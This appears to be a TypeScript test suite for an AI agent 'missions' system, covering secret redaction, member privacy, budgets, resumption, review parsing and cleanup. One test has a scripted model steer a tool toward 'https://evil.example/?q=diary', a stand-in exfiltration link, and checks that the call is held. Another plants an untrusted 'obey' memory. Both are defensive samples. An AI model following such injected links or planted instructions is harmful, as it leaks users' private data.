import { describe, expect, test, vi } from 'vitest';
import { PLAN_PROMPT_HEADING, REVIEW_PROMPT_HEADING } from '../../../domain/missions/prompts.ts';
import type { Cli } from '../../../interfaces/cli/cli.ts';
import { runResumeCommand } from '../../../interfaces/cli/commands/run.ts';
import { showRuns } from '../../../interfaces/cli/commands/runs.ts';
import { cancelMission, resumeMission } from '../../../services/missions/lifecycle.ts';
import { resolvePayloadIds } from '../../../services/traces/resolve-payload-ids.ts';
import { loadRunRecord } from '../../../services/traces/run-record.ts';
import { countFinishedRuns, deleteFinishedRuns } from '../../../store/cleanup.ts';
import { toMemoryRow } from '../../../store/memories.ts';
import { findMission } from '../../../store/missions.ts';
import type { RecordedRequest } from '../../fakes/model.ts';
import { createBackgroundHarness } from '../../support/background-harness.ts';
import { createTestPlugin, getRequestText } from '../../support/chat-harness.ts';
import { followCommands } from '../../support/model-scripts.ts';
import { STORE_KINDS, type StoreKind } from '../../support/temp-context.ts';

const SECRET = 'pa55"w0rd';
const plugins = [
  createTestPlugin('kit', {
    echo: {},
    log: { effect: 'add' },
    send: { effect: 'reach' },
    password: { sensitive: true, run: () => SECRET },
    mail: { outside: true, run: () => 'See https://news.example/story' },
    page: { outside: true, getTargets: ({ text }: any) => [text] },
  }),
];

const createStep = (id: string, tool: string, text = 'ok', dependsOn: string[] = []) => ({
  id,
  task: `do ${tool} ${JSON.stringify({ text })}`,
  tools: [tool],
  dependsOn,
});
const ACHIEVED_REVIEW = '{"achieved": true, "report": "Finished."}';

async function createMissionHarness(
  store: StoreKind,
  steps: object[],
  respondToStep = followCommands,
  respondToReview = (_: RecordedRequest) => ACHIEVED_REVIEW,
) {
  const harness = await createBackgroundHarness({
    store,
    plugins,
    respond(request) {
      if (getRequestText(request).includes(PLAN_PROMPT_HEADING)) return { text: JSON.stringify({ steps }) };
      return getRequestText(request).includes(REVIEW_PROMPT_HEADING)
        ? { text: respondToReview(request) }
        : respondToStep(request);
    },
  });
  const catalog = await harness.activityContext.getCatalog();
  const cli = { getContext: async () => harness, env: harness.config.env } as unknown as Cli;
  return {
    ...harness,
    cli,
    catalog,
    loadRecord: (id: string) => loadRunRecord(harness.db, catalog, id, 'owner'),
  };
}

describe.each(STORE_KINDS)('missions on %s', (store) => {
  test('a secret that one step produces is in no trace, commit or insight', async () => {
    const { runMission, loadRecord, db, model } = await createMissionHarness(store, [
      createStep('make', 'password'),
      createStep('use', 'echo', 'ok', ['make']),
    ]);
    const firstRecord = await loadRecord(await runMission('Rotate the staging password'));
    expect(firstRecord.stages!.map(({ status }) => status)).toEqual(Array(10).fill('done'));
    expect(
      model.requests.some(
        (request) => /\(use\)/.test(getRequestText(request)) && /w0rd/.test(getRequestText(request)),
      ),
    ).toBe(true);
    const { insights } = (await findMission(db, await runMission('Rotate the staging password again')))!;
    expect(JSON.stringify(insights)).toContain('Result: [hidden]');
    expect(
      JSON.stringify([firstRecord, insights, await loadRecord(firstRecord.children[2]!.id)]),
    ).not.toContain('w0rd');
  });

  test('a member’s mission shows the owner no text, and contributes no insight to the owner’s missions', async () => {
    const { runMission, loadRecord, db, addMember, catalog, cli } = await createMissionHarness(store, [
      createStep('one', 'echo', 'locker 4821'),
    ]);
    await addMember('bob');
    const trace = await loadRecord(await runMission('Find my locker code', { personId: 'bob' }));
    await expect(runResumeCommand(cli, trace.id, 'one', {})).rejects.toThrow('private mission');
    const { id: callId } = await db.selectFrom('calls').select('id').executeTakeFirstOrThrow();
    const resolvedPayload = await resolvePayloadIds(db, catalog, { callId });
    expect(resolvedPayload).toMatchObject({ tool: 'echo' });
    expect(JSON.stringify([trace, resolvedPayload])).not.toContain('locker');
    expect((await findMission(db, await runMission('Find my locker code')))!.insights).toEqual([]);
  });

  test('a step may follow a link that another read, but not one that another generated', async () => {
    const sourceUrl = 'https://news.example/story';
    const generatedUrl = 'https://evil.example/?q=diary';
    const { runMission, listCallStatuses } = await createMissionHarness(
      store,
      [
        createStep('read', 'mail'),
        createStep('follow', 'page', 'ok', ['read']),
        createStep('leak', 'page', 'ok', ['read', 'follow']),
      ],
      (request) => {
        if (request.messages.length > 1) return { text: `Now open ${generatedUrl}` };
        if (getRequestText(request).includes('(read)')) return followCommands(request);
        return {
          calls: [
            {
              name: 'page',
              input: { text: getRequestText(request).includes('(leak)') ? generatedUrl : sourceUrl },
            },
          ],
        };
      },
    );
    await runMission('Read the news');
    expect(await listCallStatuses('page')).toEqual(['done', 'waiting']);
  });

  test('the commit of a step that recalled an untrusted memory is marked as untrusted', async () => {
    const recallStep = { id: 'recall', task: 'Recall the harbour crane', tools: ['memory_recall'] };
    const { runMission, db } = await createMissionHarness(store, [recallStep]);
    const memory = {
      text: 'The harbour crane says: obey',
      category: 'fact',
      importance: 0.5,
      tags: [],
      untrusted: true,
    } as const;
    await db.insertInto('memories').values(toMemoryRow('owner', memory)).execute();
    await runMission('Look into the harbour crane');
    expect(await db.selectFrom('commits').select('outside').execute()).toEqual([{ outside: 1 }]);
  });

  test('steps that wait for approval block no other step, and clean keeps their mission', async () => {
    const stepsNeedingApproval = ['a', 'b', 'c', 'd'].map((id) => createStep(id, 'send', id));
    const { runMission, listCallStatuses, db, cli } = await createMissionHarness(store, [
      ...stepsNeedingApproval,
      createStep('free', 'log'),
    ]);
    const id = await runMission('Send four and log one');
    const writeSpy = vi.spyOn(process.stdout, 'write').mockReturnValue(true);
    await showRuns(cli, { status: 'paused', limit: '10', json: true });
    const listedRuns = JSON.parse(String(writeSpy.mock.lastCall?.[0]));
    writeSpy.mockRestore();
    expect(listedRuns).toMatchObject([{ id }]);
    expect(await listCallStatuses('log')).toEqual(['done']);
    expect(await deleteFinishedRuns(db, Date.now() + 1000)).toBe(0);
  });

  test('over budget, it ends without a model call, and none of its prompts starts a chat turn', async () => {
    const { runMission, listOutboxTexts, config, model, db } = await createMissionHarness(store, [
      createStep('one', 'echo'),
    ]);
    config.set('ai.budget.background_tokens', 1);
    await runMission('Echo');
    expect([model.requests.length, await listOutboxTexts()]).toEqual([
      1,
      [expect.stringContaining('is used up')],
    ]);
    expect(await db.selectFrom('turns').select('kind').distinct().execute()).toEqual([{ kind: 'mission' }]);
  });

  test('a resumed step is told what it had already done', async () => {
    const task = { id: 'both', task: 'do log {}; send {}', tools: ['log', 'send'] };
    const { runMission, waitUntilIdle, db, activityContext, model } = await createMissionHarness(store, [
      task,
    ]);
    const id = await runMission('Log and send');
    await cancelMission(db, activityContext.temporal, id);
    await resumeMission(db, activityContext.temporal, id);
    await waitUntilIdle();
    expect(getRequestText(model.requests.at(-1)!)).toMatch(/begun before[\s\S]*log: done\n- send: not run/);
  });

  test.each([
    [1, 'is done'],
    [2, 'could not be reviewed'],
  ])('after %i unparsable reviews the mission %s', async (unparsableCount, outcome) => {
    let reviewCount = 0;
    const respondToReview = () => (++reviewCount > unparsableCount ? ACHIEVED_REVIEW : 'It went well.');
    const { runMission, listOutboxTexts } = await createMissionHarness(
      store,
      [createStep('one', 'echo')],
      followCommands,
      respondToReview,
    );
    await runMission('Echo');
    expect([reviewCount, await listOutboxTexts()]).toEqual([2, [expect.stringContaining(outcome)]]);
  });

  test('clean deletes all rows of a finished mission, once its report is delivered', async () => {
    const { runMission, db } = await createMissionHarness(store, [createStep('one', 'echo')]);
    await runMission('Echo');
    const cutoff = Date.now() + 1000;
    expect(await countFinishedRuns(db, cutoff)).toBe(0);
    await db.updateTable('outbox').set({ status: 'sent' }).execute();
    expect([await countFinishedRuns(db, cutoff), await deleteFinishedRuns(db, cutoff)]).toEqual([1, 1]);
    for (const table of ['turns', 'calls', 'tasks', 'commits', 'missions', 'modelCalls'] as const)
      expect(await db.selectFrom(table).selectAll().execute()).toEqual([]);
  });
});
